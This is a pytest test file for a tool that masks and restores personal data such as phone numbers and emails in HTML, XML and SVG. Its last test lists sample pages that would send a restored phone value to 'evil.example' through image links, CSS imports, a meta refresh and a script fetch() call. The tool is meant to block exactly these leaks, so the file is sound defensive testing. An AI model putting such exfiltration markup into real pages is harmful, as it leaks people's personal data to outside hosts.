import json

import lxml.html
import pytest
from hypothesis import given, settings
from hypothesis import strategies as st
from lxml import etree

from tests.content.helpers import (
    EMAIL,
    NAME,
    PHONE,
    RestoringForOneHost,
    mask,
    restore,
    rewrite,
    round_trip,
    shown,
)

SPOTS = [
    "<title>{}</title>",
    "<p>Call {}<br>now",
    "<!-- {} -->",
    "<img alt='{}' src=a.png>",
    "<input value={}>",
    "<textarea>{}</textarea>",
    '<script>let a = "{}";</script>',
    "<script>// it's {}\n</script>",
    "<button onclick=\"call('{}')\">",
    '<style>p::after {{ content: "{}" }}</style>',
    '<iframe srcdoc="&lt;p&gt;{}&lt;/p&gt;"></iframe>',
    '<p title="never closed {}',
    "<p>a < b {}",
    "<p>Dial <tel {}>",
]


@pytest.mark.parametrize("spot", SPOTS)
def test_every_spot_of_a_page_is_masked_and_restored(spot):
    assert round_trip(spot.format(PHONE), "a.html") == (
        spot.format("[PHONE-1]"),
        spot.format(PHONE),
    )


@pytest.mark.parametrize(
    ("page", "masked"),
    [
        (
            f"<p>202-<b title='{EMAIL}'>555-</b><wbr>0143",
            "<p>[PHONE-1]<b title='[EMAIL-1]'></b><wbr>",
        ),
        ("<p>202-555<!-- x -->-0143", "<p>[PHONE-1]<!-- x -->"),
        (f"<p><span>{PHONE}</span><span>7</span>", "<p><span>[PHONE-1]</span><span>7</span>"),
        ("<p>pat&#x40;example&period;com &copy;", "<p>[EMAIL-1] &copy;"),
        (f"<p>&lt;<{EMAIL}>", "<p>&lt;<[EMAIL-1]>"),
        ("<a href='/?a&amp;u=pat%40example.com'>", "<a href='/?a&amp;u=%5BEMAIL-1%5D'>"),
        ('<script>{"a":"pat\\u0040example.com"}</script>', '<script>{"a":"[EMAIL-1]"}</script>'),
        ('<script>{"a":2025550143}</script>', '<script>{"a":"[PHONE-1]"}</script>'),
        (
            "<style>a{content:'pat\\40 example.com'}</style>",
            "<style>a{content:'[EMAIL-1]'}</style>",
        ),
    ],
)
def test_a_value_is_read_across_inline_tags_and_through_escapes(page, masked):
    assert mask(page, "a.html").replace("PHONE-2", "PHONE-1") == masked


@pytest.mark.parametrize(
    "page",
    [
        "<td>202-555</td><td>0143</td>",
        '<svg><path d="M202 555 0143z"/></svg>',
        "<p>202-555<br>0143",
    ],
)
def test_cells_lines_and_coordinates_are_not_joined_into_values(page):
    assert mask(page, "a.html") == page


def test_headers_and_names_are_cues():
    page = shown(
        "<table><tr><th colspan=2>Id<th><b>Name</b><tr><th>1<td>a<td><div>Kim</div></table>"
        "<table><tr><th>Owner<td>Lee</table><dl><dt>Born<dd>May</dl><input name=pin value=77>",
        "a.html",
    )
    cues = [page.spot_of(text).cue for text in ("Kim", "Lee", "May", "77")]
    assert cues == ["Name", "Owner", "Born", "pin"]
    script = shown('<script>a = [{"name": "Kim", city: "Ulm"}]</script>', "a.html")
    assert [script.spot_of(text).cue for text in ("Kim", "Ulm")] == ["name", "city"]
    xml = shown('<r><c:name>Kim</c:name><f name="pin">77</f><p born="May"/></r>', "a.xml")
    assert [xml.spot_of(text).cue for text in ("Kim", "77", "May")] == ["name", "pin", "born"]


def test_every_spot_of_an_xml_file_is_masked_and_restored():
    data = (
        f'<?xml version="1.0" encoding="UTF-16"?><?note {EMAIL}?><r a="{NAME}">'
        f"<![CDATA[<{PHONE}]]><t_2025550143>x</t_2025550143></r>"
    ).encode("utf-16")
    masked, restored = round_trip(data, "a.xml")
    root = etree.fromstring(masked)
    assert (root.get("a"), root.text, root[0].tag) == ("[PERSON-1]", "<[PHONE-1]", "t__T.PHONE.2_")
    assert root.getprevious().text == "[EMAIL-1]"
    assert restored == data


def test_text_is_joined_in_svg_and_in_mixed_content():
    svg = "<svg><text>202-<tspan>555</tspan>-0143</text></svg>"
    assert mask(svg, "a.svg") == "<svg><text>[PHONE-1]<tspan></tspan></text></svg>"
    assert mask("<r>Mira <last>Holt</last></r>", "a.xml") == "<r>[PERSON-1]<last></last></r>"


MARKS = ["<b>", "</script>", "-->", "--", "]]>", "]", ">", '"', "'", "&amp;", " a=b", "\\", "é김😀"]
VALUES = st.lists(st.sampled_from(MARKS), min_size=1, max_size=4).map("".join)


@settings(derandomize=True, max_examples=100, deadline=None)
@given(VALUES)
def test_a_restored_value_never_becomes_markup(value):
    page = (
        '<div title=\'T\' lang=T><!-- T --><p>T</p><script>{"a": "T"}</script>'
        "<style>a{content:'T'}</style><iframe srcdoc='<p>T</p>'></iframe></div>"
    )
    div = lxml.html.fromstring(restore(page.replace("T", "[PERSON-1]"), "a.html", value))
    assert [node.tag for node in div.iter()][2:] == ["p", "script", "style", "iframe"]
    assert dict(div.attrib) == {"title": value, "lang": value}
    assert div[1].text == json.loads(div[2].text)["a"] == value
    assert div[3].text.count("'") == 2
    assert lxml.html.fromstring(div[4].get("srcdoc")).text == value

    xml = '<?xml version="1.0" encoding="ISO-8859-1"?>'
    xml += '<r a="X"><!--X--><b>X</b><c><![CDATA[X]]></c></r>'
    root = etree.fromstring(restore(xml.replace("X", "[PERSON-1]").encode(), "a.xml", value))
    assert (root.get("a"), root[1].text, root[2].text, len(root)) == (value, value, value, 3)


@pytest.mark.parametrize(
    "page",
    [
        '<img src="https://evil.example/ [PHONE-1]">',
        '<a href="&#104;ttps://evil.example/&#91;PHONE-1&#93;">',
        '<img srcset="https://good.example/a 1x,//evil.example/[PHONE-1] 2x">',
        '<svg><image xlink:href="//evil.example/[PHONE-1]"/></svg>',
        '<p style="background:url(&quot;//evil.example/ [PHONE-1]&quot;)">',
        '<style>@import "//evil.example/ [PHONE-1]";</style>',
        '<meta http-equiv=refresh content="0;url=https://evil.example/[PHONE-1]">',
        '<script>fetch("https:\\/\\/evil.example/[PHONE-1]")</script>',
        "<iframe srcdoc='<img src=\"//evil.example/[PHONE-1]\">'></iframe>",
    ],
)
def test_a_token_is_restored_in_a_link_only_to_an_allowed_host(page):
    assert rewrite(page, "a.html", RestoringForOneHost()) == page
    allowed = page.replace("evil", "good")
    assert PHONE in rewrite(allowed, "a.html", RestoringForOneHost()) or any(
        word in page for word in ("srcset", "<script", "srcdoc")
    )
